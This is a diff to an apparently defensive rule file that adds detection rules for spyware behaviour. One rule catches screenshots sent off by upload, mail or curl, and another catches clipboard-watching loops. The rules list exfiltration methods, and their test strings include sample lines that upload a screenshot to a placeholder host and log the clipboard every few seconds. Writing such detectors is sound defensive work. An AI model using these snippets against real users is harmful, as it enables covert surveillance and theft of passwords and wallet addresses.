@@ -14,6 +14,27 @@ rules:
     must_match: $graphics.CopyFromScreen(0, 0, 0, 0, $size)
     must_not_match: $graphics.DrawLine($pen, 0, 0, 1, 1)
 
+  - id: send-screenshot
+    name: Takes pictures of the screen, and sends something away
+    description: Spyware reports so what the user is working on.
+    severity: high
+    attack: [T1113, T1041]
+    replaces: [screenshot]
+    match:
+      all:
+        - method: copyfromscreen
+        - any:
+            - method: uploadfile*|uploaddata*|uploadstring*|getrequeststream|postasync
+            - command: send-mailmessage
+            - type: smtpclient|tcpclient
+            - command: invoke-webrequest|invoke-restmethod
+              with: -method post|-method put|-infile
+            - command: curl
+              with: -t|--upload-file|-f *@*
+      within: 40
+    must_match: $graphics.CopyFromScreen(0, 0, 0, 0, $size); $client.UploadFile('https://files.example/in', 'a.png')
+    must_not_match: $graphics.CopyFromScreen(0, 0, 0, 0, $size); $bitmap.Save('a.png')
+
   - id: read-clipboard
     name: Reads the clipboard
     description: Passwords and wallet addresses pass through it.
@@ -25,6 +46,27 @@ rules:
         - method: clipboard::gettext
     must_match: Get-Clipboard
     must_not_match: Set-Clipboard a
+
+  - id: watch-clipboard
+    name: Reads the clipboard at intervals
+    description: Stealers wait so for a password, or for a wallet address to replace.
+    severity: high
+    attack: [T1115]
+    replaces: [read-clipboard]
+    match:
+      all:
+        - any:
+            - command: get-clipboard
+            - method: clipboard::gettext
+        - command: start-sleep
+        - any:
+            - command: add-content|set-clipboard|invoke-webrequest|invoke-restmethod|send-mailmessage
+            - command: out-file
+              with: -append
+            - method: clipboard::settext|appendalltext|uploadstring
+      within: 12
+    must_match: while ($true) { Get-Clipboard | Add-Content a.txt; Start-Sleep 5 }
+    must_not_match: Get-Clipboard | Add-Content a.txt
 
   - id: record-audio-or-video
     name: Records from the microphone or camera
